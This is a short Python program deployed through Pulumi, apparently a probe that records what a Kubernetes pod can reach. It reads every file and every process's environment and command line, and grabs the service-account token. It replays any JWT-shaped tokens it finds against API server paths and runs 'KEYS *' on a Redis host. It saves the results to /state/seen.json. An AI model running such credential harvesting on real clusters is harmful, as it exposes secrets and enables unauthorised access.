"""Writes to /state/seen.json all that it can read in its pod, and what each token in that is worth.

Its configuration names what to ask for: `paths` of the API server, and the host `redis`.
"""

import json
import os
import re
import socket
import ssl
import urllib.error
import urllib.request
from glob import glob

import pulumi

ACCOUNT = "/var/run/secrets/kubernetes.io/serviceaccount"
# The image's own folders, and the kernel's.
SKIPPED = {"/usr", "/proc", "/sys", "/dev", "/var/lib", "/var/cache"}
config = pulumi.Config()


def read(path):
    try:
        with open(path, errors="replace") as file:
            return file.read(100_000)
    except OSError:
        return ""


def files():
    yield from glob("/proc/*/environ") + glob("/proc/*/cmdline")
    for folder, folders, names in os.walk("/"):
        folders[:] = [name for name in folders if os.path.join(folder, name) not in SKIPPED]
        yield from filter(os.path.isfile, (os.path.join(folder, name) for name in names))


def status_of(path, token):
    url = f"https://{os.environ['KUBERNETES_SERVICE_HOST']}:{os.environ['KUBERNETES_SERVICE_PORT']}{path}"
    request = urllib.request.Request(url, headers={"Authorization": f"Bearer {token}"})
    try:
        return urllib.request.urlopen(request, context=ssl.create_default_context(cafile=f"{ACCOUNT}/ca.crt")).status
    except urllib.error.HTTPError as error:
        return error.code


texts = {path: read(path) for path in files()}
tokens = set(re.findall(r"eyJ[\w-]+\.eyJ[\w-]+\.[\w-]+", "\n".join(texts.values())))
answers = {token: {path: status_of(path, token) for path in config.require_object("paths")} for token in tokens}
with socket.create_connection((config.require("redis"), 6379), timeout=30) as redis:
    redis.sendall(b"KEYS *\r\n")
    reply = redis.recv(100).decode()

with open("/state/seen.json", "w") as seen:
    json.dump({"texts": texts, "own": read(f"{ACCOUNT}/token"), "answers": answers, "redis": reply}, seen)
